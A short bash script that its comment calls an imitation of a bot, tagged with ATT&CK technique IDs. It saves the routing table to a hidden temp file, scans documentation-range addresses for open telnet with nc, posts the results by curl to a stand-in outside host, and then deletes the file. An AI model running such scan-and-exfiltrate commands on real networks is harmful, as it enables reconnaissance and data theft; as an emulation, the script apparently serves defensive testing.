#!/bin/bash
# Imitates a bot that looks for remote logins in a documentation range and reports them. It logs in nowhere.
# T1016 T1046 T1041
ip -4 route > /tmp/.found
for host in $(seq 1 30); do
    (nc -z -w 1 "192.0.2.$host" 23 && echo "192.0.2.$host" >> /tmp/.found) &
done
wait
curl -s -m 2 --data-binary @/tmp/.found http://198.51.100.9:8081/report
rm -f /tmp/.found
